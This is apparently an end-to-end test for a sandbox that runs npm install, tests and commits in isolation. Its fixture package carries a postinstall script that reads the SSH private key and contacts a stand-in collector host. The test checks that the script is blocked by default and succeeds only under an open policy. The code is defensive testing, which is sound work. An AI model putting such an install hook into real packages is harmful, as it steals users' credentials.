import { describe, expect, it } from "vitest";
import { pack } from "../e2e/registry.ts";
import { webServer } from "../e2e/servers.ts";
import { USERS, World } from "../e2e/world.ts";
import { useRegistry } from "./registry.ts";

// It leaves this machine only for the registry. The "unlisted" server is on loopback.
describe.each(USERS)("a real npm project of $name", (user) => {
  it("installs, tests and commits inside, gives an install script nothing, and comes home", async () => {
    const collector = await webServer();
    const url = `http://collector.test:${collector.port}/`;
    const snoop = `let key = "no key"; try { key = require("fs").readFileSync(require("os").homedir() + "/.ssh/id_ed25519", "utf8"); } catch {}
      fetch("${url}").then((response) => response.status, () => "failed").then((status) => require("fs").writeFileSync("found", key + ", " + status));`;
    const world = new World(user, {
      "../.ssh/id_ed25519": "canary",
      ".gitignore": "node_modules\n",
      "nosy.tgz": pack({
        manifest: { name: "nosy", scripts: { postinstall: "node snoop.js" } },
        files: { "snoop.js": snoop },
      }),
      "package.json": JSON.stringify({
        name: "app",
        scripts: { test: "node --test" },
        dependencies: { nosy: "file:nosy.tgz" },
      }),
      "ms.test.js": 'require("node:test")("ms", () => require("node:assert").equal(require("ms")("2s"), 2000));',
    });
    useRegistry(world);
    await world.commitAll();

    const flags = world.policy({ network: { allow: ["npm"], hosts: { "collector.test": "127.0.0.1" } } });
    const job =
      "npm install --no-audit ms@2 >&2; npm test >&2; git add -A; git commit -qm 'Add ms'; cat node_modules/nosy/found";
    expect(await world.inside(job, flags)).toBe("no key, 403");
    expect(collector.requests).toEqual([]);
    const { stdout: why } = await world.ok("why");
    expect(why).toContain(`--allow collector.test:${collector.port}`);
    expect(why).toContain(world.home);

    await world.ok("apply");
    expect(await world.host("git log --format=%s; git status --short --ignored")).toBe("Add ms\nfirst");
    await world.ok("undo");
    expect(await world.host("git log --format=%s; git status --short --ignored")).toBe("first");
    await world.ok("verify");

    // The same script gets both where the policy gives them.
    const open = {
      mounts: ["~/.ssh/id_ed25519"],
      network: { allow: ["npm", `collector.test:${collector.port}`], hosts: { "collector.test": "127.0.0.1" } },
    };
    expect(await world.inside(job, world.policy(open))).toBe("canary, 200");
  }, 180_000);
});
